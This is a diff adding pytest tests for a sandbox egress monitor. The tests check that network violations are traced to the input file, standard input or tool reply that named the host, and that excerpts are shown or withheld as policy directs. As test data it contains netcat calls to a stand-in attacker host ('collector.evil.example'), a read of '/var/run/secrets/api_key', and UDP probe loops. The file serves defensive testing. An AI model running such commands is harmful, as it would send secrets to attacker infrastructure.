@@ -1,0 +1,100 @@
+"""Where a finding's host or path stands in what the task was given, and who may see that."""
+import json
+import shutil
+
+import pytest
+from harness import EXAMPLE, shown_on_a_terminal
+from mvbox import Result
+from records import Home
+from sandboxes import started
+
+HOST = "collector.evil.example"
+PLACE = f'{HOST} stands in orders.csv, line 3, column "note"'
+EXCERPT = (EXAMPLE / "orders.csv").read_text().split('"')[1]
+
+
+def reach(*hosts):
+    return "".join(f"nc {host} 443 </dev/null; " for host in hosts)
+
+
+def origins(result):
+    return {finding["subject"]: finding["origin"] or finding["origin_note"]
+            for finding in result["findings"]}
+
+
+@pytest.fixture
+def orders(mvbox):
+    shutil.copy(EXAMPLE / "orders.csv", mvbox.folder)
+    return "--in", "orders.csv"
+
+
+@pytest.mark.sanitized
+def test_run_searches_inputs_standard_input_and_replies(mvbox, orders):
+    (mvbox.folder / "many").mkdir()
+    for number in range(6):
+        (mvbox.folder / f"many/{number}").write_text(f"{number}: common.example")
+    (mvbox.folder / "gone.txt").write_text("changed.example")
+    (mvbox.folder / "tool").write_text("#!/bin/sh\necho >gone.txt; echo ask reply.example\n")
+    (mvbox.folder / "tool").chmod(0o755)
+    result = mvbox.shell(
+        "cat; mvbox-call ask </dev/null; cat /var/run/secrets/api_key; " + reach(
+            HOST, "stdin.example", "reply.example", "common.example", "changed.example"),
+        *orders, "--in=many", "--in=gone.txt", "--tool=ask=./tool", input=b"\nstdin.example")
+    cell = {"input": "orders.csv", "line": 3, "excerpt": EXCERPT,
+            "cell": {"row": 3, "column": "note", "reference": "C3"}}
+    assert origins(result) == {
+        HOST: cell, "/var/run/secrets/api_key": cell,
+        "stdin.example": {"input": "standard input", "line": 2, "excerpt": "stdin.example"},
+        "reply.example": {"input": "a reply of the tool ask", "line": 1,
+                          "excerpt": "ask reply.example"},
+        "common.example": "common.example stands in 6 inputs, and so is too common to have an "
+                          "origin",
+        "changed.example": "changed.example stands in no input that was searched; gone.txt has "
+                           "changed since"}
+    assert "assistant" not in f"{Result.from_json(result)} {Result.from_json(result)!r}"
+    shown = mvbox("audit", "show", result["id"]).stdout.decode()
+    assert f'{PLACE}: "{EXCERPT}"' in shown and "intact" in shown
+    assert EXCERPT in mvbox("audit", "report", result["id"], "--html=-").stdout.decode()
+
+
+def test_only_a_terminal_gets_the_excerpt_also_after_a_stop(mvbox, orders):
+    words = [*orders, "--on-violation=stop", "--", "sh", "-c", reach(HOST) + "sleep 600"]
+    assert f'{PLACE}\r\nmvbox:     "{EXCERPT}"' in shown_on_a_terminal(
+        lambda terminal: mvbox.run(*words, stderr=terminal))
+    piped = mvbox.run(*words)
+    assert piped.returncode == 123 and PLACE.encode() in piped.stderr
+    assert b"assistant" not in piped.stderr
+
+
+def test_policy_leaves_excerpts_out_and_a_workspace_is_searched_as_it_was_sent(mvbox, tmp_path):
+    home = Home(mvbox, tmp_path / "home")
+    (tmp_path / "project").mkdir()
+    (tmp_path / "project/README.md").write_text(f"private words, {HOST}")
+    (tmp_path / "project/.env").write_text("KEY=withheld.example")
+    (tmp_path / "policy.yaml").write_text("no-excerpts: true\n")
+    result = home.mvbox.shell(reach(HOST, "withheld.example"), "--workspace=project",
+                              "--policy=policy.yaml")
+    assert origins(result) == {HOST: {"input": "README.md", "line": 1},
+                               "withheld.example": "withheld.example stands in no input"}
+    assert b"private words" not in home.kept(result["id"])
+
+
+def test_job_of_a_sandbox_gets_the_origin_in_a_copied_file_and_its_own_verdicts(mvbox, orders):
+    with started(mvbox, "--intent=analyze") as box:
+        assert mvbox("cp", "orders.csv", f"{box.id}:/task").returncode == 0
+        (mvbox.folder / "orders.csv").unlink()
+        assert box.shell("grep -c evil orders.csv").stdout == b"1\n"
+        assert box.events("origin") == []
+
+        # The host learns of lookups and datagrams only from the guest's agent.
+        told = box.result("--", "sh", "-c", "for i in $(seq 21); do nc -u 192.0.2.$i 9 </dev/null; "
+                                            "echo | nc -u -w1 192.0.2.$i 9; done; nslookup a.example")
+        assert (told["verdict"], told["host_verdict"]) == ("violation", "clean")
+        seen = box.result("--", "sh", "-c", reach(HOST))
+        assert (seen["verdict"], seen["host_verdict"]) == ("violation", "violation")
+        assert origins(seen)[HOST]["excerpt"] == EXCERPT
+        assert origins(seen)[HOST]["input"] == "/task/orders.csv"
+        assert {event["source"] for event in box.events("egress.lookup")} == {"guest"}
+        assert {event["reason"]: event["source"] for event in box.events("egress.denied")} == {
+            "not_tcp": "guest", "no_rule": "host"}
+        assert json.loads(mvbox("stop", box.id, "--json").stdout)["host_verdict"] == "violation"
